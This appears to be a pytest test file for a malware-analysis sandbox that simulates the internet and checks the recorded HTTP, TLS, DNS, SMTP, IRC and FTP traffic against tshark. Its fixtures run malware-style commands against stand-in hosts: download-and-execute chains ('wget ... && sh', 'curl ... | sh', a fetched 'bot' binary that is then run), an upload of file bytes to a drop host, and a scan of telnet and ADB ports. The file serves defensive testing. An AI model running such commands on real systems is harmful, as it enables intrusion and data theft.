"""The simulated internet, as real clients find it. tshark is the second opinion on what they said."""
import gzip
import random
import shutil
import subprocess

import pytest

from appliance import PATIENCE, SOURCES, Appliance

WEB = """curl -4 --http1.1 -sS -d 'id=1&os=linux' https://curl.test/gate
wget -qO next.sh https://wget.test/stage/next.sh && sh next.sh && echo script ran
curl -4 --http1.1 -sSo bot http://192.0.2.7:8081/bins/x86 && chmod +x bot && ./bot && echo program ran
curl -4 --http1.1 -sS --cacert /etc/ssl/certs/ISRG_Root_X1.pem https://pinned.test/ 2>/dev/null || echo rejected
head -c 200000 /usr/bin/bash >part; curl -4 --http1.1 -sS -H 'Transfer-Encoding: chunked' -T part http://drop.test/part
ping -qc1 203.0.113.200 >/dev/null && echo pong"""


@pytest.fixture(scope="module")
def web_run(request, home, tmp_path_factory):
    return Appliance(home, request.config.getoption("engine"), tmp_path_factory.mktemp("web")).shell(WEB)


def program_of(run, row):
    return run.processes[row["process"] - 1]["exe"].split("/")[-1]


def tshark(run, wanted, *fields):
    command = ["tshark", "-n", "-r", run.folder / "capture.pcap", "-o", f"tls.keylog_file:{run.folder}/tls.keys",
               "-d", "tcp.port==8081,http", "-Y", wanted, "-T", "fields", *(f"-e{field}" for field in fields)]
    result = subprocess.run(command, check=True, capture_output=True, text=True, timeout=PATIENCE)
    return [tuple(line.split("\t")) for line in result.stdout.splitlines()]


def test_a_chain_of_downloads_goes_on(web_run):
    assert web_run.stdout.splitlines() == ["OK: accepted", "script ran", "program ran", "rejected", "OK: accepted",
                                           "pong"]
    assert [(r["method"], r["url"], r["status"], r["encrypted"], program_of(web_run, r))
            for r in web_run.network["http"]] == [
        ("POST", "https://curl.test/gate", 200, True, "curl"),
        ("GET", "https://wget.test/stage/next.sh", 200, True, "wget"),
        ("GET", "http://192.0.2.7:8081/bins/x86", 200, False, "curl"),
        ("PUT", "http://drop.test/part", 200, False, "curl")]
    assert web_run.network["http"][0]["body"] == "id=1&os=linux"
    files = {path: file for file in web_run.report["dropped"] for path in file["paths"]}
    assert {path: (file["simulated"], file["transfers"]) for path, file in files.items()} == {
        "/tmp/next.sh": (True, [{"direction": "download", "url": "https://wget.test/stage/next.sh"}]),
        "/tmp/bot": (True, [{"direction": "download", "url": "http://192.0.2.7:8081/bins/x86"}]),
        "/tmp/part": (False, [{"direction": "upload", "url": "http://drop.test/part"}])}


@pytest.mark.long_on_kvm
def test_tls_is_ended_and_a_rejection_is_reported(web_run):
    assert [(row["sni"], row["handshake"]) for row in web_run.network["tls"]] == [
        ("curl.test", "completed"), ("wget.test", "completed"), ("pinned.test", "certificate_rejected")]
    sent = web_run.network["tls"][0]["streams"][0]["sent"]
    assert (web_run.folder / "streams" / sent).read_bytes().startswith(b"POST /gate HTTP/1.1\r\n")


@pytest.mark.long_on_kvm
def test_each_name_has_an_address_of_its_own(web_run):
    addresses = {row["query"]: row["answers"][0] for row in web_run.network["dns"] if row["type"] == "A"}
    assert len(set(addresses.values())) == len(addresses) == 4
    assert {row["name"]: row["dst"] for row in web_run.network["connections"] if row["name"]} == addresses


@pytest.mark.any_engine
def test_tshark_agrees_and_decrypts(web_run):
    network = web_run.network
    assert tshark(web_run, "http.request", "http.request.method", "http.request.full_uri") == [
        (row["method"], row["url"]) for row in network["http"]]
    assert tshark(web_run, "tls.handshake.type == 1", "tls.handshake.extensions_server_name", "tls.handshake.ja3") == [
        (row["sni"], row["ja3"]) for row in network["tls"]]
    assert tshark(web_run, "dns.a", "dns.qry.name", "dns.a") == [
        (row["query"], *row["answers"]) for row in network["dns"] if row["type"] == "A"]
    for direction, key in ("dst", "bytes_sent"), ("src", "bytes_received"):
        segments = tshark(web_run, "tcp && !tcp.analysis.retransmission", f"ip.{direction}", "tcp.len")
        for row in network["connections"]:
            if row["proto"] == "tcp":
                assert row[key] == sum(int(length) for address, length in segments if address == row["dst"])


@pytest.mark.any_engine
def test_a_damaged_capture_never_stops_a_report(web_run, appliance):
    folder = appliance.scratch / "copy"
    shutil.copytree(web_run.folder, folder)
    whole, dice = (folder / "capture.pcap").read_bytes(), random.Random(1)
    (folder / "capture.pcap").write_bytes(whole[:-5])
    run = appliance.analyse(folder)
    assert run.network["http"] == web_run.network["http"] and "capture.pcap is damaged" in run.run["truncated"][0]
    for _ in range(12):
        damaged = bytearray(whole)
        for _ in range(40):
            damaged[dice.randrange(20000)] = dice.randrange(256)
        (folder / "capture.pcap").write_bytes(damaged)
        assert appliance.analyse(folder).processes == web_run.processes


@pytest.mark.long_on_kvm
def test_protocols_are_known_by_their_bytes(appliance):
    run = appliance.detonate(SOURCES / "talker.py")
    network = run.network
    assert run.stdout.split() == ["200", "203.0.113.74", "#!/bin/sh", "True"], run.run["stderr"]
    assert [(row["name"] or row["dst"], row["service"]) for row in network["connections"] if row["proto"] == "tcp"] == [
        ("python.test", "tls"), ("192.0.2.5", "http"), ("mail.test", "smtp"), ("files.test", "ftp"),
        ("files.test", "ftp-data"), ("files.test", "ftp-data"), ("chat.test", "irc"), ("198.51.100.23", "telnet"),
        ("192.0.2.53", "dns"), ("203.0.113.9", None)]
    assert network["connections"][-1]["sent"] == "\x01\\xfehello"
    assert (network["http"][0]["url"], network["http"][0]["body"]) == ("https://python.test:8444/report", "id=7")
    [mail], [irc], [ftp] = network["mail"], network["irc"], network["ftp"]
    assert [mail[key] for key in ("from", "to", "user", "password", "subject", "encrypted")] == [
        "bot@victim.test", ["boss@drop.test"], "bot", "hunter2", "loot", True]
    assert gzip.decompress(run.content(mail["attachments"][0])) == b"secrets"
    assert (irc["nick"], irc["channels"], irc["sent"]) == ("bot7", ["#herd key"], ["PRIVMSG #herd :ready"])
    assert (ftp["user"], ftp["password"]) == ("thief", "letmein")
    transfers = {transfer["url"]: file for file in run.report["dropped"] for transfer in file["transfers"]}
    assert run.content(transfers["ftp://files.test/up.bin"]) == b"uploaded"
    assert transfers["ftp://files.test/tool.sh"]["simulated"]
    assert tshark(run, "ftp.request.command == PASS", "ftp.request.arg") == [("letmein",)]


@pytest.mark.any_engine
def test_the_analyst_chooses_the_answers(appliance):
    appliance.file("real.sh", "echo the real second stage\n")
    responses = appliance.file("responses.txt", "\ufeff# for the test\r\nkill-switch.test  DNS  NXDOMAIN\r\n"
                               "fixed.test dns 192.0.2.99\r\nhxxp://fixed[.]test/a.sh file real.sh\r\n"
                               "*.test/gone status 404\r\n")
    run = appliance.shell("""getent hosts kill-switch.test || echo absent
curl -s http://fixed.test/a.sh | sh; curl -s -w '%{http_code}' https://other.test/gone""", "--responses", responses)
    assert run.stdout == "absent\nthe real second stage\n404"
    assert run.network["dns"][0]["result"] == "nxdomain" and run.network["http"][0]["dst"] == "192.0.2.99"
    assert [file["simulated"] for file in run.report["dropped"]] == [False]

    result = appliance.call("run", "/bin/true", "--responses", appliance.file("bad.txt", "\na.test statos 404\n"))
    assert result.returncode == 2 and 'line 2: there is no action "statos"' in result.stderr


@pytest.mark.any_engine
@pytest.mark.long
def test_a_scan_is_summarised(appliance):
    run = appliance.shell("""python3 -c '
import socket
for port in 23, 2323, 5555:
    for network in "192.0.2", "198.51.100", "203.0.113":
        for host in range(1, 255):
            socket.create_connection((f"{network}.{host}", port)).close()'
curl -s http://after.test/ >/dev/null""")
    assert [(scan["dport"], scan["targets"], scan["answered"]) for scan in run.network["scans"]] == [
        (port, 762, 762) for port in (23, 2323, 5555)]
    assert len(run.network["connections"]) == 32 and run.network["connections"][-1]["name"] == "after.test"
